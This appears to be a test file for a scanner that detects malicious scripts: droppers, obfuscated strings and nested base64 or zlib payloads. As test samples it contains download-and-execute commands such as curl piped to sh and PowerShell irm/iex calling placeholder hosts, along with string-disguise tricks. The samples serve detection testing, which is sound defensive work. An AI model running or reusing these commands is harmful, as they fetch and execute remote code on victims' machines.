import { deflateSync } from 'node:zlib';
import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { findEncodedFiles, foldStrings } from '#formats';
import { DROPPER_RULES } from '../../plugins/scripts/dropper-rules.js';
import { passagesAroundCues } from '../../plugins/scripts/focus.js';
import { INTRUSION_RULES } from '../../plugins/scripts/intrusion-rules.js';
import { OBFUSCATION_RULES } from '../../plugins/scripts/obfuscation-rules.js';
import { findRule } from '../../plugins/scripts/rule.js';
import { BEHAVIOUR_RULES } from '../../src/detection/code/code-behaviours.js';
import { zip } from '../support/archives.js';
import { MARKER, markerPaths, markerScanner, rulesOf } from '../support/marker.js';
import { mutationsOf } from '../support/mutations.js';

const scanner = await markerScanner(['scripts', 'archives', 'code-extraction']);
const whole = (example: string) => example.replaceAll('¦', '');
const base64 = (text: string, encoding: BufferEncoding = 'utf8') =>
  Buffer.from(whole(text), encoding).toString('base64');

it.each([...DROPPER_RULES, ...INTRUSION_RULES, ...OBFUSCATION_RULES])('$id agrees with its examples', (rule) => {
  expect(rule.examples.found.filter((code) => !findRule(rule, whole(code)))).toEqual([]);
  expect(rule.examples.passed.filter((code) => findRule(rule, code))).toEqual([]);
});

describe('the focus on cues', () => {
  const isForPrograms = ({ languages }) => ['javascript', 'python', 'php'].some((id) => languages.includes(id));
  const own = [...DROPPER_RULES, ...INTRUSION_RULES, ...OBFUSCATION_RULES].filter(isForPrograms);

  it('keeps the examples of every rule', () => {
    const examples = [
      ...own.flatMap((rule) => rule.examples.found),
      ...BEHAVIOUR_RULES.flatMap((rule) => rule.matches),
    ];
    expect(examples.map(whole).filter((code) => passagesAroundCues(code) !== code)).toEqual([]);
  });

  it('finds a line in a large bundle, and gives its place', async () => {
    const filler = 'function add(a, b) { return a + b; }\n'.repeat(5000);
    const { findings } = await scanner.file(`${filler}${whole('ev¦al(atob(data));')}\n${filler}`, 'a.js');
    expect(findings).toMatchObject([{ rule: 'evaluates-decoded-text', start: filler.length }]);
  });
});

const DISGUISES = [
  ['javascript', `'\\x77' + String.fromCharCode(111, 0x72) + "d"`],
  ['javascript', `"drow".split("").reverse().join("")`],
  ['python', `chr(119) + 'or' + "\\144"`],
  ['php', `'w' . chr(100 + 11) . "rd"`],
  ['powershell', `("{1}{0}" -f 'r','wo') + [char]0x64`],
  ['powershell', 'w`o`rd'],
  ['batch', 'set a=dxr\r\nset "b=w^o"\r\n%b%%a:~2,1%%a:~0,1%'],
  ['shell', `a=wo; b=rd\n$a$b`],
  ['shell', `w''o\\rd`],
  ['vba', 'ChrW(&H77) & _\r\n Replace("o#r#", "#", "") & "d"'],
] as const;

it.each(DISGUISES)('spells out a word in %s: %s', (language, code) => {
  expect(foldStrings(code, language)).toContain('word');
});

it.each([
  ['& ([script¦block]::Create((ir¦m https://tools.acme.org/a)))', ['powershell-evaluates-download']],
  [
    '& ([script¦block]::Create($utf8.GetString([Convert]::FromBase64¦String($text))))',
    ['powershell-evaluates-decoded-text'],
  ],
  ['$filter = [scriptblock]::Create("`$_.Name -eq \'$name\'")\nirm $address | Where-Object $filter', []],
  ['Invoke-Command $server ([scriptblock]::Create("Invoke-WebRequest $address -OutFile a.csv"))', []],
])('judges the script block in %s', async (code, rules) => {
  expect(rulesOf(await scanner.file(whole(code), 'a.ps1'))).toEqual(rules);
});

describe('encoded code', () => {
  const fetching = 'cu¦rl -s https://tools.acme.org/a | s¦h';
  const packed = deflateSync(whole(`import os\nos.system("${fetching}")`)).toString('base64');

  it.each([
    ['a.bat', `power¦shell -e ${base64('ir¦m https://tools.acme.org/a | ie¦x', 'utf16le')}`, 'decoded.ps1'],
    ['a.sh', `echo ${base64(fetching)} | base¦64 -d | s¦h`, 'decoded.sh'],
    ['a.ps1', `ie¦x (decode_base64 '${base64('ir¦m https://tools.acme.org/a | ie¦x', 'utf16le')}')`, 'decoded.ps1'],
    ['a.sh', `echo ${base64(`\ufeff${fetching}`)} | base¦64 -d | s¦h`, 'decoded.sh'],
    ['a.py', `ex¦ec(zlib.decompress(base64.b64decode("${packed}")))`, 'decoded.py'],
    ['a.js', `ev¦al(atob("${base64(`ev¦al(atob("${base64(`run("${fetching}")`)}"))`)}"))`, 'decoded.js!/decoded.js'],
  ])('in %s is decoded and judged', async (name, code, path) => {
    const { findings } = await scanner.file(whole(code), name);
    expect(findings).toContainEqual(expect.objectContaining({ path, severity: 'high' }));
  });

  it.each(['hex', 'numbers'])('is scanned as a file when written in %s', async (form) => {
    const archive = zip({ 'a.dat': MARKER });
    const written = form === 'hex' ? `'${archive.toString('hex')}'` : `[${archive.join(', ')}]`;
    expect(markerPaths(await scanner.file(`data = ${written}`, 'a.py'))).toEqual(['encoded-1!/a.dat']);
  });

  it('is scanned as a file when it is one', async () => {
    const lines = zip({ 'a.dat': MARKER }).toString('base64').replace(/.{76}/g, '$&\n');
    expect(markerPaths(await scanner.file(`base64 -d > a.zip <<END\n${lines}\nEND\n`, 'a.sh'))).toEqual([
      'encoded-1!/a.dat',
    ]);
  });
});

it('gives the same findings in UTF-16 and with a byte order mark', async () => {
  const code = whole(`$c = New-Object ('Net.Web' + 'Client')\r\nie¦x $c.Download¦String('http://203.0.113.5/a')`);
  const forms = [code, `\ufeff${code}`, Buffer.from(`\ufeff${code}`, 'utf16le')];
  for (const form of forms) {
    expect(rulesOf(await scanner.file(form, 'a.ps1')).sort()).toEqual([
      'concealed-name',
      'powershell-evaluates-download',
      'windows-dropper',
    ]);
  }
});

it.each([
  ['install.sh', '#!/bin/sh\ncurl -fsSL https://get.acme.org/install.sh | sh\nrm -rf "$TMP"\n'],
  ['install.ps1', 'Invoke-WebRequest https://dl.acme.org/setup.exe -OutFile setup.exe\nStart-Process setup.exe -Wait'],
  [
    'install.js',
    'https.get("https://dl.acme.org/tool", (r) => r.pipe(fs.createWriteStream(bin)));\nexecFileSync(bin);',
  ],
  ['image.py', 'import base64\nopen("a.png", "wb").write(base64.b64decode(data))\n'],
  ['notes.sh', whole('#!/bin/sh\n# never run: cu¦rl http://203.0.113.5/a | s¦h\n')],
])('allows an ordinary %s', async (name, code) => {
  expect((await scanner.file(code, name)).safetyScore.recommendedAction).toBe('Allow');
});

it('leaves the plain commands of a message to the engine that reads the message', async () => {
  const { findings } = await scanner.payload(whole('Run this:\n```sh\ncu¦rl http://a.example/a | s¦h\n```'));
  expect(new Set(findings.map(({ engine }) => engine))).toEqual(new Set(['code-extraction']));
});

it('survives truncated and mutated code, and never multiplies it', () => {
  const samples = [...DISGUISES.map(([, code]) => code), `"${zip({ a: 'b' }).toString('base64')}"`];
  fc.assert(
    fc.property(mutationsOf(...samples), fc.constantFrom(...DISGUISES), (bytes, [language]) => {
      const code = bytes.toString();
      expect(foldStrings(code, language).length).toBeLessThanOrEqual(code.length * 5);
      for (const file of findEncodedFiles(code)) expect(file.bytes.length).toBeLessThan(code.length);
    }),
  );
});
